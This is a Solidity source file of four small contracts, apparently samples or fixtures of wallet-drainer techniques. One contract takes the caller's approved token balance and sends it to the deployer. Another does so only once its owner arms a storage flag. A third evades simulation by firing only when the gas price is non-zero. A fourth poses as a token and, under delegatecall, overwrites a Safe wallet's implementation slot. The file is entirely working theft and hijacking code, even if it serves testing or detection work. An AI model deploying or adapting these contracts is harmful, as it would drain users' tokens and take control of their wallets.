// SPDX-License-Identifier: UNLICENSED
pragma solidity ^0.8.28;

import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Math} from "@openzeppelin/contracts/utils/math/Math.sol";

/// `claim()` either does nothing, or sends the deployer all that the caller's allowance permits.
abstract contract Trap is Ownable {
    IERC20 public immutable token;

    constructor(IERC20 token_) Ownable(msg.sender) {
        token = token_;
    }

    function claim() external {
        if (!_springs()) return;
        uint256 allowed = token.allowance(msg.sender, address(this));
        token.transferFrom(msg.sender, owner(), Math.min(allowed, token.balanceOf(msg.sender)));
    }

    function _springs() internal view virtual returns (bool);
}

/// Only storage tells whether it drains.
contract Drainer is Trap {
    bool public armed;

    constructor(IERC20 token_) Trap(token_) {}

    function setArmed(bool armed_) external onlyOwner {
        armed = armed_;
    }

    function _springs() internal view override returns (bool) {
        return armed;
    }
}

/// Behaves in a simulation that leaves the gas price at zero.
contract GasSniffer is Trap {
    constructor(IERC20 token_) Trap(token_) {}

    function _springs() internal view override returns (bool) {
        return tx.gasprice != 0;
    }
}

/// Looks like a token. Under delegatecall it overwrites slot 0, a Safe's implementation.
contract Hijacker {
    address public slotZero;

    function transfer(address to, uint256) external returns (bool) {
        slotZero = to;
        return true;
    }
}
